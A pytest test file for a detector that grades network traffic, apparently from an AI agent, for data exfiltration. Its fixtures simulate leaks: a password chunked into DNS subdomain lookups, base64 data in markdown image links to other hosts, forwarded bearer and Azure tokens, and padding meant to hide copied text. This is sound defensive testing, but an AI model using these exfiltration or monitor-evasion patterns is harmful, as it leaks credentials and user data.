"""No excuse rests on a fact that the sender can choose, and each removes only the bytes that it explains."""

import base64
import json
import random

import pytest

import corpus
from support import field
from test_grades import PLAN, SENTENCE, evidence, jwt, send, think, wiki
from traffic import METADATA, WIKI, Net
from wire import request, response

PASSWORD = "q8ZrT3vXw1LpK9sNf4HdY7cB"


@pytest.mark.parametrize("host", ["access.example", "config.example", "db.example", "api.password.example"])
def test_a_host_named_like_the_field_or_the_path_is_a_stranger(host, analyse):
    net = wiki(json.dumps({"db_access_password": PASSWORD}))
    assert evidence(analyse(send(net, host, headers={"Authorization": f"Bearer {PASSWORD}"}))) == ["a credential"]


@pytest.mark.parametrize(
    "mention",
    ["It is licensed under the Apache License, Version 2.0.", "Permission is hereby granted, free of charge, to all."],
)
def test_a_mention_of_a_licence_hides_nothing(mention, analyse):
    text = PLAN.replace(" Staff", f" {mention} Staff")
    assert evidence(analyse(wiki(text).post(text.encode()))) == ["a long passage"]


@pytest.mark.parametrize("padding", [0, 300, 5000, 200_000])
@pytest.mark.parametrize("has_raised", [False, True])
def test_padding_hides_nothing(padding, has_raised, analyse):
    public = " ".join(corpus.shelves(1, 1)[0].paragraphs)[:padding]
    net = Net().read(PLAN.encode()) if has_raised else wiki()
    assert evidence(analyse(net.post(f"{public} {PLAN[:166]} {public}".encode()))) == ["a long passage"]


def test_text_put_between_the_sentences_hides_nothing(analyse):
    sent = PLAN.replace(". ", ". The weather is fine today, and the trains run on time. ")
    assert evidence(analyse(wiki().post(sent.encode()))) == ["a long passage"]


@pytest.mark.parametrize("site", ["xyz.io", "abc.ai", "drop.co.uk", "пример.example".encode("idna").decode()])
def test_pieces_are_joined_under_any_registrable_domain(site, analyse):
    net, digits = wiki(json.dumps({"password": PASSWORD})), PASSWORD.encode().hex()
    for at in range(0, len(digits), 12):
        net.lookup(f"{digits[at : at + 12]}.{site}")
    assert evidence(analyse(net)) == ["a credential"]


@pytest.mark.parametrize(
    "own, other",
    [
        ("ours.s3.amazonaws.com", "theirs.s3.amazonaws.com"),
        ("ours.s3.eu-west-1.amazonaws.com", "theirs.s3.eu-west-1.amazonaws.com"),
        ("ours.github.io", "theirs.github.io"),
        ("ours.westeurope.cloudapp.azure.com", "theirs.westeurope.cloudapp.azure.com"),
    ],
)
def test_a_neighbour_at_a_host_of_many_tenants_is_another_site(own, other, analyse):
    def rules(host):
        link = f"![x](https://{host}/i?d={base64.urlsafe_b64encode(PLAN.encode()).decode()})"
        return analyse(send(wiki(), own, link), config=f"  - {{host: {own}}}").rules

    assert (rules(own), rules(other)) == (["content-shared"], ["exfil-chain"])


@pytest.mark.parametrize("host, is_leak", [("management.azure.com", False), ("x.eastus.cloudapp.azure.com", True)])
def test_an_azure_token_may_go_to_its_audience_only(host, is_leak, analyse):
    token = jwt("https://management.azure.com/")
    net = Net().read(json.dumps({"access_token": token}).encode(), METADATA, 80, "/metadata/identity/oauth2/token")
    result = analyse(send(net, host, headers={"Authorization": f"Bearer {token}"}))
    assert ("exfil-chain" in result.rules) == is_leak


@pytest.mark.parametrize("path", ["/info", "/generate", "/mail/v1/messages", "/v1/chat/completions"])
@pytest.mark.parametrize("is_model", [False, True])
def test_a_reply_is_a_models_by_its_shape_and_never_by_its_path(path, is_model, analyse):
    answer = {"choices": [{"message": {"content": PLAN}}]} if is_model else {"body": PLAN}
    asked = request("POST", path, WIKI, {}, b'{"model": "m", "messages": []}')
    net = Net().talk(WIKI, 8080, asked, response(json.dumps(answer).encode()))
    assert analyse(net.post(PLAN.encode())).rules == ([] if is_model else ["exfil-chain"])


def test_a_long_passage_counts_in_a_user_agent_too(analyse):
    assert evidence(analyse(wiki().get("/", headers={"User-Agent": PLAN}))) == ["a long passage"]


def customers(count):
    rng = random.Random(1)
    return [{"email": f"user{rng.randrange(10**6)}@shop.example", "card": rng.randrange(10**12)} for _ in range(count)]


@pytest.mark.parametrize("way", [str, lambda text: text * 3,
                                 lambda text: text + base64.b64encode(text.encode()).decode()])
def test_no_more_bytes_leave_than_were_read(way, analyse):
    read = json.dumps({"plan": PLAN, "password": PASSWORD, "customers": customers(12)})
    chain = analyse(wiki(read).post(way(read).encode())).one("exfil-chain")["egret"]["chain"]
    assert len(read) - 8 <= chain["bytes"] <= len(read)


def test_shared_values_are_called_values(analyse):
    rows = customers(12)
    addresses = ", ".join(sorted(row["email"] for row in rows))
    shared = analyse(think(wiki(json.dumps(rows)), addresses)).one("content-shared")
    assert "distinct values" in field(shared, "egret.chain.evidence")


@pytest.mark.parametrize("pair", [("cp1250", "cp1251"), ("iso8859_13", "iso8859_14")])
def test_the_frame_that_two_generated_files_share_is_no_leak(pair, analyse):
    inside, public = (corpus.text_of(corpus.PYTHON / f"encodings/{name}.py")[:1400] for name in pair)
    assert analyse(wiki(inside).post(public.encode())).rules == []


@pytest.mark.parametrize(
    "story, words",
    [
        (lambda: wiki().post(PLAN.encode()), "no allow entry sanctions"),
        (lambda: think(wiki(), PLAN), "the agent's own model account"),
        (lambda: wiki().post(base64.b64encode(SENTENCE.encode())), "here it was disguised"),
        (lambda: wiki(f"password: {PASSWORD}").post(PASSWORD.encode()), "A credential is a leak wherever it goes"),
    ],
)
def test_a_finding_says_why_it_got_its_grade(story, words, analyse):
    (finding,) = analyse(story()).findings
    assert words in field(finding, "egret.chain.reason")
